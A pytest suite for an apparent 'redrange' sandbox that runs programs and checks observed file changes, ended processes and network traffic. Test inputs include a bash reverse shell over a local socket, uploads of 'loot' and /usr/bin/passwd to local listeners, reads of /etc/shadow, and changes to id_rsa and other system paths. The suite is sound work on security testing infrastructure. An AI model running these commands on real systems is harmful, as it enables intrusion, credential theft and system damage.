"""Programs run, and what they do is seen."""

import hashlib
import subprocess

import pytest
from sandbox.trials import TOOLBOX

from redrange.v1.trial_pb2 import (
    CHANGE_CREATED,
    CHANGE_DELETED,
    CHANGE_MODIFIED,
    CHANGE_PERHAPS_UNDONE,
    TRANSPORT_HTTP,
    TRANSPORT_TCP,
    TRANSPORT_UDP,
    Listener,
    Observations,
)

ORDINARY_PATHS = [
    *("/etc/passwd", "/etc/shadow", "/etc/hosts", "/root/.bashrc", "/usr/copy_file"),
    *("/var/log/auth.log", "/boot/grub/grub.cfg", "/home/ann/.ssh/id_rsa", "/usr/bin/passwd"),
    *("/usr/lib/os-release", "/usr/share/misc/notes", "/bin/su", "/lib/modules/stand-in"),
]
LISTENERS = [
    Listener(transport=TRANSPORT_HTTP, port=5758, response=b"page"),
    Listener(transport=TRANSPORT_TCP, port=5389, response=b"echo probe-$((6*7))\n"),
    Listener(transport=TRANSPORT_UDP, port=5388),
]


def changes(response):
    return [(file.path, file.change, file.content) for file in response.observations.files]


def traffic(response):
    return {seen.port: seen for seen in response.observations.traffic}


@pytest.fixture(scope="module")
def _toolbox(engine):
    if not TOOLBOX.exists():
        pytest.skip("the toolbox is not built: .ci/install-sandbox")
    if engine:
        with subprocess.Popen(["tar", "-cC", TOOLBOX, "."], stdout=subprocess.PIPE) as archive:
            engine("import", "-", "redrange-toolbox", stdin=archive.stdout)


def test_a_program_runs_as_root_and_its_ending_is_reported(sandbox):
    with sandbox.trial(variables={"CANARY": "plum"}) as trial:
        shell = trial.bash("echo $(whoami) ~ $PWD $CANARY; printf '\\xff' >&2; exit 3").execution
        python = trial.python("import os; print('é'); os.kill(os.getpid(), 15)").execution

    assert (shell.stdout, shell.stderr, shell.exit_code) == ("root /root /root plum\n", "�", 3)
    assert (python.stdout, python.exit_code, python.timed_out) == ("é\n", -15, False)


def test_files_last_through_a_trial_and_no_longer(sandbox):
    with sandbox.trial() as trial:
        trial.bash("echo 'print(7)' > /root/kept.py")

        assert trial.python("import kept").execution.stdout == "7\n"
    assert sandbox.bash("test -e /root/kept.py").execution.exit_code == 1


def test_a_program_that_only_claims_an_effect_shows_none(sandbox):
    response = sandbox.bash(
        "cat /etc/shadow; touch /tmp/other; echo deleted, killed and sent",
        files={"/etc/shadow": b"secret\n", "/srv/folder/": b""},
        watched_paths=["/usr/copy_file", "/etc/group"],
        processes=["sshd"],
        listeners=LISTENERS,
    )

    assert response.execution.stdout.startswith("secret\n")
    assert response.observations == Observations()


def test_files_at_ordinary_paths_can_be_changed_and_deleted(sandbox):
    paths = " ".join(ORDINARY_PATHS)
    with sandbox.trial(dict.fromkeys(ORDINARY_PATHS, b"a")) as trial:
        trial.bash(f"for path in {paths}; do printf b >> $path; done")
        response = trial.bash(f"rm {paths}")

    assert changes(response) == [
        *((path, CHANGE_MODIFIED, b"ab") for path in ORDINARY_PATHS),
        *((path, CHANGE_DELETED, b"") for path in ORDINARY_PATHS),
    ]


def test_a_change_that_one_program_undid_is_reported_as_perhaps_undone(sandbox):
    response = sandbox.bash(
        "sleep 0.05; echo x >> /etc/a; echo a > /etc/a; echo b > /srv/b; mv /srv/b /srv/c",
        files={"/etc/a": b"a\n"},
        watched_paths=["/srv/b"],
    )

    assert changes(response) == [
        (path, CHANGE_PERHAPS_UNDONE, b"") for path in ("/etc/a", "/srv/b")
    ]


def test_a_change_that_a_later_program_undid_is_still_reported(sandbox):
    with sandbox.trial({"/root/notes": b"a"}) as trial:
        trial.bash("chmod 4777 /root/notes")
        (change,) = trial.bash("chmod 644 /root/notes").observations.files

    assert (change.change, change.mode) == (CHANGE_MODIFIED, 0o4777)


def test_a_file_that_was_deleted_and_put_back_counts_as_deleted(sandbox):
    response = sandbox.bash("rm /root/notes; printf a > /root/notes", files={"/root/notes": b"a"})

    assert [change[1:] for change in changes(response)] == [
        (CHANGE_DELETED, b""),
        (CHANGE_CREATED, b"a"),
    ]


def test_odd_things_at_watched_paths_neither_hang_nor_fool_the_observer(sandbox):
    response = sandbox.bash(
        """
        mkfifo /w/fifo; ln -s /root/notes /w/link; truncate -s 50M /w/huge
        printf hidden > /w/locked/file; chmod 0 /w/locked/file /w/locked
        rmdir /w/moved; ln -s /proc/1 /w/moved
        """,
        files={"/root/notes": b"notes"},
        watched_paths=["/w/fifo", "/w/link", "/w/huge", "/w/locked/file", "/w/moved/maps"],
    )

    fifo, link, huge, locked, moved = response.observations.files
    assert (fifo.content, link.content, link.md5, moved.content) == (b"", b"", "", b"")
    assert (huge.content_cut, huge.md5) == (True, hashlib.md5(bytes(50 << 20)).hexdigest())
    assert (locked.content, locked.mode) == (b"hidden", 0)


def test_listeners_answer_and_record(sandbox):
    response = sandbox.python(
        """
        import socket, subprocess, urllib.request
        print(urllib.request.urlopen("http://localhost:5758/submit", b"loot" * 100_000).read())
        shell = socket.create_connection(("127.0.0.1", 5389))
        subprocess.run(["bash"], stdin=shell, stdout=shell)
        socket.socket(type=socket.SOCK_DGRAM).sendto(bytes(9000), ("127.0.0.1", 5388))
        """,
        listeners=LISTENERS,
    )

    seen = traffic(response)
    assert response.execution.stdout == "b'page'\n"
    assert seen[5758].received.startswith(b"POST /submit")
    assert len(seen[5758].received) < 400_000 < seen[5758].size
    assert (seen[5389].received, seen[5388].size) == (b"probe-42\n", 9000)


def test_a_crowd_of_idle_connections_does_not_hide_a_leak(sandbox):
    response = sandbox.python(
        """
        import socket
        crowd = [socket.create_connection(("127.0.0.1", 5758)) for _ in range(200)]
        socket.create_connection(("127.0.0.1", 5758)).sendall(b"loot")
        """,
        listeners=LISTENERS,
    )

    assert traffic(response)[5758].received == b"loot"


def test_a_background_child_gets_a_moment_to_finish(sandbox):
    response = sandbox.bash(
        "(sleep 0.1; echo late > /dev/udp/127.0.0.1/5388) &", listeners=LISTENERS
    )

    assert traffic(response)[5388].received == b"late\n"
    assert not response.execution.timed_out


@pytest.mark.usefixtures("_toolbox")
def test_decoys_are_found_by_name_and_their_ends_are_seen(sandbox):
    names = ["sshd", "cron", "a-name-longer-than-fifteen", "paused"]
    with sandbox.trial(processes=names, needs_toolbox=True) as trial:
        first = trial.bash("ps -eo comm; pkill sshd; killall cron; pkill -STOP paused")
        second = trial.python(f"""
            import psutil
            [p.kill() for p in psutil.process_iter() if p.name() == {names[2]!r}]
        """)

    assert {"sshd", "cron", "paused"} <= set(first.execution.stdout.split())
    assert sorted(first.observations.ended_processes) == ["cron", "sshd"]
    assert second.observations.ended_processes[2:] == [names[2]]


@pytest.mark.usefixtures("_toolbox")
def test_the_toolbox_has_the_tools_that_published_rows_use(sandbox):
    response = sandbox.bash(
        """
        set -e
        python -c 'import jsonpickle, numpy, pandas, PIL.Image, psutil, pyperclip, requests, yaml'
        python3 -c 'import watchdog.observers'
        curl -sF file=@/usr/bin/passwd http://localhost:5758/submit
        wget -qO- http://127.0.0.1:5758/ | xxd -p | awk '{print $1}'
        echo 6*7 | bc | openssl base64 | nc -uq0 127.0.0.1 5388
        """,
        files=dict.fromkeys(ORDINARY_PATHS[1:], b"loot") | {"/etc/hosts": b"127.0.0.1 localhost"},
        listeners=LISTENERS,
        needs_toolbox=True,
    )

    assert (response.execution.stdout, response.execution.stderr) == ("page70616765\n", "")
    assert b"loot" in traffic(response)[5758].received
    assert traffic(response)[5388].received == b"NDIK\n"
